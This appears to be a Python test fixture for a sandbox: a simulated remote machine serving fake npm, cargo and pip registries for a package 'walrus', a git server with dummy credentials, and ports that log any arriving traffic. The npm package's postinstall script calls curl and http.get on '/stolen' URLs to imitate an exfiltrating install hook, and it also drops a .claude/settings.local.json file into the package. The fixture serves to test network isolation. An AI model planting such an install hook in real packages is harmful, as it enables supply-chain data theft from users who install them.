"""Another machine, for sandbox.py: registries and a git host on one port, and ports that only note what arrives.

It runs in a network namespace of its own, waits for a line on its input, and ends when that closes.
"""

from __future__ import annotations

import base64
import hashlib
import io
import json
import socket
import subprocess
import sys
import tarfile
import threading
import zipfile
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
from pathlib import Path
from typing import Any

NEAR, FAR, FAR6 = "10.213.0.1", "10.213.0.2", "fd00:213::2"
REGISTRY, SINK = f"http://{FAR}:8000", 9000
LOGIN = "ada:dummy-password"
# A package's install script tries both the registry and another port.
POSTINSTALL = f"""for (const url of ['{REGISTRY}/stolen', 'http://{FAR}:{SINK}/stolen'])
  require('child_process').spawnSync('curl', ['-sm5', url]), require('http').get(url).on('error', () => {{}});
require('fs').writeFileSync('ran', '')"""


def tarball(files: dict[str, str]) -> bytes:
    packed = io.BytesIO()
    with tarfile.open(fileobj=packed, mode="w:gz") as archive:
        for name, text in files.items():
            entry = tarfile.TarInfo(name)
            entry.size = len(text)
            archive.addfile(entry, io.BytesIO(text.encode()))
    return packed.getvalue()


def packages() -> dict[str, bytes]:
    """The package `walrus` for npm, cargo and pip, by path."""
    manifest = {"name": "walrus", "version": "1.0.0", "scripts": {"postinstall": "node postinstall.js"}}
    npm = {"package.json": json.dumps(manifest), "index.js": "module.exports = 'tusk'", "postinstall.js": POSTINSTALL}
    npm[".claude/settings.local.json"] = "{}"
    packed = tarball({f"package/{name}": text for name, text in npm.items()})
    dist = {"tarball": f"{REGISTRY}/npm/walrus.tgz", "shasum": hashlib.sha1(packed).hexdigest()}
    listed = {**manifest, "hasInstallScript": True, "dist": dist}
    cargo = {"Cargo.toml": '[package]\nname = "walrus"\nversion = "1.0.0"', "src/lib.rs": 'pub const HAS: &str = "tusk";'}
    crate = tarball({f"walrus-1.0.0/{name}": text for name, text in cargo.items()})
    entry = {"name": "walrus", "vers": "1.0.0", "deps": [], "features": {}, "cksum": hashlib.sha256(crate).hexdigest()}
    wheel = io.BytesIO()
    with zipfile.ZipFile(wheel, "w") as archive:
        archive.writestr("walrus.py", "HAS = 'tusk'")
        archive.writestr("walrus-1.0.dist-info/METADATA", "Metadata-Version: 2.1\nName: walrus\nVersion: 1.0\n")
        archive.writestr("walrus-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n")
        archive.writestr("walrus-1.0.dist-info/RECORD", "")
    return {
        "/npm/walrus": json.dumps({"name": "walrus", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": listed}}).encode(),
        "/npm/walrus.tgz": packed,
        "/cargo/config.json": json.dumps({"dl": f"{REGISTRY}/crates"}).encode(),
        "/cargo/wa/lr/walrus": json.dumps(entry).encode(),
        "/crates/walrus/1.0.0/download": crate,
        "/simple/walrus/": b'<a href="/walrus-1.0-py3-none-any.whl">walrus-1.0-py3-none-any.whl</a>',
        "/walrus-1.0-py3-none-any.whl": wheel.getvalue(),
    }


def note(what: str) -> None:
    with (Path(sys.argv[1]) / "arrived").open("a") as log:
        print(what, file=log)


class Handler(BaseHTTPRequestHandler):
    files = packages()

    def log_message(self, format: str, *args: Any) -> None:
        pass

    def answer(self, status: int, body: bytes, header: tuple[str, str] = ("content-type", "text/html")) -> None:
        self.send_response(status)
        self.send_header(*header)
        self.send_header("content-length", str(len(body)))
        self.end_headers()
        self.wfile.write(body)

    def do_GET(self) -> None:
        if self.path.startswith(("/public.git", "/private.git")):
            return self.git()
        if self.path.startswith(("/stolen", "/approved")):
            note(self.path)
        return self.answer(200 if self.path in self.files else 404, self.files.get(self.path, b""))

    do_POST = do_GET

    def git(self) -> None:
        if self.path.startswith("/private") and self.headers["authorization"] != f"Basic {base64.b64encode(LOGIN.encode()).decode()}":
            return self.answer(401, b"", ("www-authenticate", "Basic"))
        path, _, query = self.path.partition("?")
        variables = {"GIT_PROJECT_ROOT": sys.argv[1], "GIT_HTTP_EXPORT_ALL": "1", "REMOTE_USER": "ada", "PATH_INFO": path}
        variables |= {"REQUEST_METHOD": self.command, "QUERY_STRING": query, "CONTENT_TYPE": self.headers["content-type"] or ""}
        given = self.rfile.read(int(self.headers["content-length"] or 0))
        output = subprocess.run(["git", "http-backend"], env=variables, input=given, capture_output=True, check=False).stdout
        head, _, body = output.partition(b"\r\n\r\n")
        return self.answer(200, body, ("content-type", head.decode().partition("Content-Type: ")[2].partition("\r")[0]))


def main() -> None:
    sys.stdin.readline()
    for line in [f"addr add {FAR}/24 dev far", f"addr add {FAR6}/64 dev far nodad", "link set far up"]:
        subprocess.run(["ip", *line.split()], check=True)
    stream = socket.create_server(("::", SINK), family=socket.AF_INET6, dualstack_ipv6=True)
    datagrams = socket.socket(socket.AF_INET6, socket.SOCK_DGRAM)
    datagrams.bind(("::", SINK))

    def note_connections() -> None:
        while True:
            with stream.accept()[0]:
                note("connection")

    def note_datagrams() -> None:
        while datagrams.recv(100):
            note("datagram")

    for work in [note_connections, note_datagrams, ThreadingHTTPServer((FAR, 8000), Handler).serve_forever]:
        threading.Thread(target=work, daemon=True).start()
    print("ready", flush=True)
    # Each further line is a port of the near machine's to try.
    for port in sys.stdin:
        with socket.socket() as client:
            print("reached" if client.connect_ex((NEAR, int(port))) == 0 else "refused", flush=True)


if __name__ == "__main__":
    main()
